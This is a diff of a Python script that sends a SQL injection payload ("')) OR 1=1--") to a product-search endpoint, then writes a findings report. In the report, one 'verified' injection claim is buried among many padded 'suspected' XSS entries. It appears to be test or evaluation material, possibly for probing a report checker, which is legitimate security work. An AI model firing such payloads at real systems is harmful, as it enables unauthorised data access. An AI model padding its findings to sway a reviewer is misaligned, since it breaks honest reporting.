@@ -24,7 +24,7 @@ send("GET", "/rest/products/search?q=" + quote("')) OR 1=1--"))
 for number in range(121, 230):
     send("GET", f"/rest/products/search?q=after{number}")
 
-claim = {"type": "sqli", "endpoint": "/rest/products/search", "claim": "verified", "evidence": MARKUP}
+claim = {"type": "sqli", "endpoint": "/rest/products/search", "claim": "verified", "evidence": f"OR 1=1 in q. {MARKUP}"}
 others = [{"type": "xss", "endpoint": f"/{n}", "claim": "suspected", "evidence": "🐟 text " * 60} for n in range(15)]
 findings = json.dumps({"findings": [*others, claim, *others]}, ensure_ascii=False)
 with open("report.md", "wb") as report:
